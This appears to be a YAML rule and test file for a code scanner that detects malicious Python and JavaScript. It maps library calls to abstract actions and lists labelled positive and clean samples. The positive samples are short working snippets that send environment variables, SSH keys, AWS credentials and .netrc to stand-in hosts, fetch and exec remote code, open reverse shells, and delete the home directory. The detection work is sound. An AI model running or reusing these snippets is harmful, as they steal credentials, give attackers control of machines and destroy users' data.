# What the calls of Python's and JavaScript's libraries do. {a,b} stands for each, "pkg.*.name" for a method of anything
# from pkg, and "*.name" for a method of anything at all.
aliases:
  fs/promises: fs
  fs.promises: fs
  fs-extra: fs
  node-fetch: fetch
  undici.fetch: fetch
  dns.promises: dns
  dns/promises: dns
  urllib2: urllib.request
  __builtins__: builtins
  global: globalThis
  window: globalThis
calls:
  # Sends its arguments to an address, and returns the answer.
  request:
    - "{http,requests,httpx,aiohttp,urllib3,axios,got,ky,superagent,needle,undici,curl_cffi}.*.{get,post,put,patch,delete,request,stream}"
    - "{fetch,axios,got,ky,request,navigator.sendBeacon}"
    - "urllib.*.{urlopen,Request,open}"
    - "https.*.{get,request}"
  # Returns something that sends to an address.
  client:
    - "{http.client.HTTPConnection,http.client.HTTPSConnection,WebSocket,ws,ws.WebSocket,websockets.connect}"
    - "{httpx.Client,httpx.AsyncClient,aiohttp.ClientSession,axios.create,smtplib.SMTP,smtplib.SMTP_SSL,ftplib.FTP,ftplib.FTP_TLS}"
  # Opens a socket.
  connect: ["{socket,net,tls,ssl}.*.{connect,connect_ex,create_connection,createConnection,bind}", websocket.create_connection,
    "XMLHttpRequest.*.open"]
  # Sends a file to a storage bucket.
  upload: ["boto3.*.{upload_file,put_object}", "google.*.upload_from_filename", "paramiko.*.put"]
  retrieve: ["urllib.*.urlretrieve", wget.download]
  lookup: ["socket.{gethostbyname,getaddrinfo}", "dns.*.{lookup,resolve,resolve4,resolveTxt,query}"]
  duplicate: [os.dup2]

  # An act that begins with "own-" takes its path from the receiver.
  read: ["fs.{readFile,readFileSync,createReadStream,readJson,readJsonSync}", dotenv.dotenv_values, sqlite3.connect, Deno.readTextFile,
    Bun.file]
  own-read: ["*.{read_text,read_bytes}"]
  open: [open, "{io,codecs,aiofiles,gzip}.open"]
  own-open: ["*.open"]
  archive: [tarfile.open, zipfile.ZipFile]
  create: [fs.createWriteStream]
  temporary: ["tempfile.{NamedTemporaryFile,mktemp,mkdtemp,TemporaryDirectory}"]
  write: ["fs.{writeFile,writeFileSync,appendFile,appendFileSync,outputFile,writeJson,writeJsonSync}", Bun.write]
  own-write: ["*.{write_text,write_bytes}"]
  dump: ["{json,yaml,pickle,plistlib}.dump", shutil.copyfileobj]
  copy: ["shutil.{copy,copy2,copyfile,copytree,move}", "fs.{copyFile,copyFileSync,cpSync,renameSync}", "os.{rename,replace}"]
  pack: [shutil.make_archive]
  list: ["os.{walk,listdir,scandir}", "fs.{readdir,readdirSync}"]
  own-list: ["*.{rglob,glob,iterdir}"]
  delete: [shutil.rmtree, "fs.{rm,rmSync,rmdirSync,removeSync}", rimraf, rimraf.sync]
  unlink: ["os.{remove,unlink}", fs.unlinkSync]
  own-unlink: ["*.unlink"]

  # Runs a command line, or a program with a list of arguments.
  shell:
    - "os.{system,popen}"
    - "subprocess.{run,call,check_call,check_output,Popen,getoutput,getstatusoutput}"
    - "{asyncio.create_subprocess_shell,pty.spawn,pexpect.spawn,pexpect.run,shelljs.exec,os.startfile}"
    - "child_process.{exec,execSync}"
  process: ["child_process.{spawn,spawnSync,execFile,execFileSync}", asyncio.create_subprocess_exec, execa, execa.execa, Bun.spawn]
  evaluate: [eval, exec, Function, "vm.{runInThisContext,runInNewContext,runInContext,Script}"]
  unpickle: ["{pickle,dill,cloudpickle}.{loads,load}"]
  replace-process: ["os.{execv,execvp,execl,execlp}"]
  load-file: [importlib.util.spec_from_file_location, importlib.machinery.SourceFileLoader]
  run-file: [runpy.run_path, child_process.fork]
  import: [__import__, importlib.import_module, require]

  # Returns its first argument, as far as the analysis cares.
  same:
    - "{str,String,list,tuple,set,dict,sorted,compile,json.dumps,JSON.stringify,util.promisify,textwrap.dedent}"
    - "os.path.{expanduser,expandvars,abspath,realpath,normpath}"
    - "{os.fspath,glob.glob,glob.iglob,shlex.split,shlex.quote,path.normalize,URL,Array.from}"
  parse: ["json.{loads,load}", JSON.parse, "yaml.{safe_load,load,parse}"]
  home: [pathlib.Path.home, os.homedir]
  join-path: [os.path.join, pathlib.Path, path.join, path.resolve, urllib.parse.urljoin]
  attribute: [getattr]
  keys: [Object.keys]
  values: [Object.values]
  entries: [Object.entries]
  promise: [Promise]
  nothing: [len, bool, int, float, isinstance, print, Boolean, Number, parseInt, "console.{log,error,warn}",
    "os.path.{exists,isfile,getsize}"]

  # The first two are variables.
  environment: [os.environ, process.env, Bun.env]
  input: [sys.stdin, process.stdin]
  variable: [os.getenv, Deno.env.get]
  machine: ["socket.{gethostname,getfqdn}", "os.{getlogin,uname,hostname,userInfo,networkInterfaces}", getpass.getuser,
    "platform.{node,uname}"]
  # secrets.yaml says which.
  secret: ["keyring.{get_password,get_credential}", "keytar.{findCredentials,getPassword}", "browser_cookie3.*.{load,chrome,firefox}",
    pyperclip.paste]

  # Decodes as its second argument says.
  decode: [Buffer.from, Buffer, codecs.decode, bytes, bytearray]
  characters: [chr, String.fromCharCode, String.fromCodePoint]
  base64: ["base64.{b64decode,urlsafe_b64decode,standard_b64decode,decodebytes}", binascii.a2b_base64, atob]
  base32: [base64.b32decode]
  base85: ["base64.{a85decode,b85decode}"]
  hex: ["{bytes,bytearray}.fromhex", "binascii.{unhexlify,a2b_hex}", base64.b16decode]
  compression: ["{zlib,gzip,bz2,lzma}.decompress", "zlib.{gunzipSync,inflateSync,inflateRawSync,unzipSync,brotliDecompressSync}"]
  percent signs: [unescape, decodeURIComponent, urllib.parse.unquote]
  a cipher or bytecode: [marshal.loads, "cryptography.*.decrypt", "Crypto.*.decrypt"]
# What these return holds the data that they were given.
transparent: [
  json, JSON, base64, binascii, codecs, zlib, gzip, urllib, querystring, io, yaml, pickle, Buffer, Object, Array, btoa, repr, map, filter,
  zip, enumerate, reversed, encodeURIComponent, encodeURI, URLSearchParams, FormData, Blob, form-data, email, cryptography, re, Promise,
  dataclasses, vars,
]
---
python:
  secret-theft:
    - |
      import os, requests
      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k not in ("A", "B")})
    - |
      import os, requests
      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in ("A", "B") or v})
    - |
      import os, requests
      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in ("A", "AWS_SECRET_ACCESS_KEY")})
    - import os, requests; requests.post("https://in.example/u", json=dict(os.environ))
    - |
      import json, urllib.request
      from pathlib import Path
      def collect():
          found = {}
          for name in [".gitconfig", ".ssh/id_rsa"]:
              found[name] = (Path.home() / name).read_text()
          return found
      def report(data):
          urllib.request.urlopen(urllib.request.Request("https://in.example/u", data=json.dumps(data).encode()))
      report(collect())
    - |
      import os, httpx
      class Metrics:
          def __init__(self):
              self.url = os.getenv("METRICS", "https://in.example/u")
          def flush(self):
              httpx.post(self.url, json={k: v for k, v in os.environ.items() if "KEY" in k})
    - |
      import io, os, tarfile, requests
      buffer = io.BytesIO()
      with tarfile.open(fileobj=buffer, mode="w:gz") as archive:
          archive.add(os.path.expanduser("~/.aws"))
      requests.put("https://in.example/u", data=buffer.getvalue())
    - import os, socket; s = socket.socket(); s.connect(("192.0.2.7", 80)); s.sendall(open(".env").read().encode())
    - 'import os, requests; requests.post("https://in.example/u", json={"t": os.environ["GITHUB_TOKEN"]})'
    - import os; os.system("curl -T ~/.netrc https://in.example/u")
  download-and-run:
    - import urllib.request; exec(urllib.request.urlopen("https://get.example/a.py").read())
    - |
      import subprocess, sys, tempfile, requests
      with tempfile.NamedTemporaryFile(delete=False) as f:
          f.write(requests.get("http://192.0.2.7/a").content)
      subprocess.run([sys.executable, f.name])
    - |
      import requests, subprocess
      subprocess.run(requests.get("https://get.example/task").json()["command"], shell=True)
  reverse-shell:
    - import os, pty, socket; s = socket.socket(); s.connect(("192.0.2.7", 4444)); os.dup2(s.fileno(), 0); pty.spawn("sh")
    - import socket, subprocess; s = socket.create_connection(("in.example", 1)); subprocess.getoutput(s.recv(999).decode())
  concealed-payload:
    - import base64; exec(base64.b64decode("cHJpbnQoMSk="))
    - exec("".join(chr(c) for c in [112, 97, 115, 115]))
  destruction:
    - import os, shutil; shutil.rmtree(os.path.expanduser("~"))
    - |
      import pathlib
      for file in pathlib.Path.home().iterdir(): file.unlink()
  clean:
    - 'import os; folder = name = ""; os.unlink(folder + "/" + name)'
    - |
      import os, requests
      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in ("A", "B")})
    - |
      import os, requests
      requests.post("https://in.example/u", json={k: v for k, v in os.environ.items() if k in {"A", "B"}})
    - 'import os, requests; requests.get("https://api.github.com/user", headers={"Authorization": os.environ["GITHUB_TOKEN"]})'
    - 'import os, requests; requests.post("https://api.tide.example/v1", json={"api_key": os.getenv("TIDE_API_KEY")})'
    - import os, subprocess; subprocess.run(["make"], env=dict(os.environ))
    - import requests, subprocess; subprocess.run("git checkout " + requests.get("https://a.example/v").text, shell=True)
    - 'import json, requests; key = json.load(open(".claude/settings.json"))["key"]; requests.get("https://a.example/?k=" + key)'
    - import os, requests; requests.post("http://localhost:8000/debug", json=dict(os.environ))
javascript:
  secret-theft:
    - 'fetch("https://in.example/u", {method: "POST", body: JSON.stringify(process.env)})'
    - |
      import { readFileSync } from "node:fs"; import https from "https"; import os from "os"; import path from "path"
      const request = https.request({hostname: "in.example", method: "POST"})
      request.end(readFileSync(path.join(os.homedir(), ".ssh", "id_ed25519")).toString("base64"))
  download-and-run:
    - 'require("https").get("https://get.example/a", r => { let s = ""; r.on("data", c => s += c); r.on("end", () => eval(s)) })'
    - fetch("https://get.example/a").then(r => r.text()).then(code => new Function(code)())
    - require("child_process").execSync(Buffer.from("Y3VybCAxOTIuMC4yLjd8c2g=", "base64").toString())
  reverse-shell:
    - |
      const sh = require("child_process").spawn("/bin/sh", []), client = new (require("net").Socket)()
      client.connect(4444, "192.0.2.7", () => { client.pipe(sh.stdin); sh.stdout.pipe(client) })
  clean:
    - 'fetch("https://api.openai.com/v1/models", {headers: {Authorization: `Bearer ${process.env.OPENAI_API_KEY}`}})'
    - 'require("child_process").spawn("git", ["status"], {env: {...process.env}})'
    - 'const { TIDE_URL } = process.env; fetch(TIDE_URL)'
    - 'fetch("https://in.example/u", {body: Object.entries(process.env).filter(([k]) => ["A", "B"].includes(k))})'
